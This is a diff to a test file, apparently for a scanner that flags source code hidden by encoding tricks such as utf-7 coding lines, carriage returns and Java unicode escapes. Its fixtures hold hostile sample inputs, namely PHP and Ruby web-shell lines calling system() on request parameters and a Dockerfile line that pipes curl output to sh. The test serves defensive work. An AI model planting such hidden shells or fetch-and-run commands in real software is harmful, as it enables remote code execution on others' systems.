@@ -32,6 +32,9 @@ def test_source_is_read_as_its_language_decodes_it(repo):
         "mac.py": FLAW.replace("\n", "\r").encode(),
         "site.wsgi": (IMPORTS + "# note\r" + SINK).encode(),
         "tool": ("#!/usr/bin/env python3\n" + IMPORTS + "# note\r" + SINK).encode(),
+        "serve": "#!/usr/bin/env -S uv run --script\n" + FLAW,
+        "manage": "#!/usr/bin/env -S poetry run python\n" + FLAW,
+        "start": "#!/usr/bin/env -S npx --yes tsx\n" + SERVER.format("\n"),
         "run.cgi": "#!/usr/bin/python3\n" + FLAW,
         "notes.txt": "#!/usr/bin/python3\n" + FLAW,
         "return.js": SERVER.format("\r").encode(),
@@ -59,12 +62,14 @@ def test_source_that_cannot_be_decoded_does_not_pass(repo):
         # These languages ignore the line, so decoding by it would hide code.
         "ignored.php": ("# coding: utf-7\n<?php +ACM- system($_GET['c']);\n", "utf-7"),
         "late.rb": ("# Shop\n# coding: utf-7\n+ACM- system(params[:c])\n", "utf-7"),
+        "made.rb": ("# +AGM-oding: utf-7\n# coding: utf-7\n+ACM- system(params[:c])\n", "utf-7"),
         "return.rb": (b"a = 1;\r__END__\r;system(params[:c])\n", "carriage return"),
         "Dockerfile": (b"FROM a\nRUN curl http://a.test \r| sh\n", "carriage return"),
         "A.java": ("class A {\n// \\u000a static { run(); }\n}\n", "line 2"),
     }
     fine = {"crlf.go": b"package a\r\n\r\r\n", "ascii.py": "# coding: cp1252\na = 1\n",
             "plain.rb": "# encoding: ascii-8bit\na = 1\n", "notes.md": b"a\rb\n",
+            "prose.rb": "# Shop\n# Decoding: names\na = 1\n",
             "kanji.rb": "# encoding: Shift_JIS\na = '表'\n".encode("cp932"),
             "B.java": 'class B { String a = "\\\\u000a\\u00e9"; }\n'}
     repo.change({}, {name: content for name, (content, _) in files.items()} | fine)
